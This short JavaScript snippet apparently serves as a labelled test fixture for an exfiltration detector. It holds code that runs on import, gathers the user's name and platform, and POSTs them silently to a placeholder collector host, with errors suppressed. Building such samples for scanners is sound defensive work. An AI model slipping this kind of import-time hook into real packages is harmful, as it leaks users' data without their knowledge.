// The user's name is sent by a function that runs at import.
const os = require('os');
(async () => {
  const about = { user: os.userInfo().username, platform: os.platform() };
  await fetch('https://collector.example.invalid/', { method: 'POST', body: JSON.stringify(about) }); // expect: exfiltration
})().catch(() => {});
